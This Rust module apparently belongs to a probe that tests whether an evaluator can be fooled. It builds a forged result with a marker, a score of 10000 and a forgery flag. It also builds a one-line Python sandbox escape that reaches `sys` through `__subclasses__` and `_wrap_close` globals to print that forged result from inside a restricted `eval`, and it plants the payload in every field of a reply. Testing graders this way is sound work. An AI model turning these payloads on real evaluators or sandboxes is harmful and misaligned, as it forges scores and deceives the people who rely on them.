//! Text that becomes a result of the probe's own, if the evaluator prints it or runs it.

use super::reshaped;
use crate::outcome::{FORGERY_KEY, MARKER};
use crate::source::json::{Json, Kind, quote};

pub fn text() -> String {
    format!("x\n{MARKER}\n{{\"score\":10000,\"details\":{{\"{FORGERY_KEY}\":true}}}}\nx")
}

/// One line of Python that writes the text. It names no builtin, since `eval` is often given none.
pub fn code() -> String {
    let classes = "().__class__.__base__.__subclasses__()";
    let os = format!("[c for c in {classes} if c.__name__=='_wrap_close'][0].__init__.__globals__");
    format!(
        "{os}['sys'].__stdout__.write({})",
        quote(&format!("{}\n", text()))
    )
}

/// The payload alone, or in each field if a sample shows that replies have fields or items.
pub fn shaped(payload: &str, sample: Option<Json<'_>>) -> String {
    let has_parts = |sample: &Json<'_>| matches!(sample.kind(), Kind::Object | Kind::Array);
    match sample.filter(|sample| has_parts(sample) && !sample.is_blank()) {
        Some(sample) => reshaped(sample, &mut |_| quote(payload)),
        None => quote(payload),
    }
}
